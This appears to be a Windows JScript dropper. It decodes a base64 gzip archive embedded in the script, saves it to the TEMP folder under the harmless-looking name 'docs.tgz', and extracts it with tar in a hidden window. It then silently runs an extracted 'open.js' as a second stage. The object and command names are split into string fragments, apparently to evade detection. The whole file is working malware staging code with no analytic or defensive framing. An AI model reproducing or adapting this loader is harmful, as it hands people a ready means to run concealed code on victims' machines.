var sh=new ActiveXObject("WScript.Shell");
var d=sh.ExpandEnvironmentStrings("%TEMP%"),p=d+"\\docs.tgz";
var n=new ActiveXObject("Microsoft.XMLDOM").createElement("z");n.dataType="bin.base64";n.text="H4sIAAAAAAACA+3OzU6DQBQFYNY+BZmkCUQlKFgWpgvT4M5oQpN20Q3SWxlCh8nMBenby48r41YXer7NncyZ3DONJhVU1vlJ4WAZx9McfJ1hFEfOTXx3GydJGE/3SRQuHTd0fkFrOTdDpfM/dblxbblS9O4+FCw72j2/VlSwJ7ZZYaTmICuproV/fzE+1StbBmmvc3VIVSdNo06kOGMj1Zv1xGKTPr0shH8p9vuqVVKTuTZU0LiHexbzkuN3dXPbsCZ4lDVlZ8t0mjPhB2tDOdOGeh5DT1+xaWn40jHYGsnkiQMVzdn9rBJTsq4bS95wdAAAAAAAAAAAAAAAAAAAAAAAAP6iD0mD9V8AKAAA";
var s=new ActiveXObject("ADOD"+"B."+"Stream");s.Type=1;s.Open();s.Write(n.nodeTypedValue);s.SaveToFile(p,2);s.Close();
sh.CurrentDirectory=d;
sh.Run("ta"+"r -"+"xzf d"+"ocs.t"+"gz",0,true);
sh.Run('wscript "'+d+'\\open.js"',0,true);
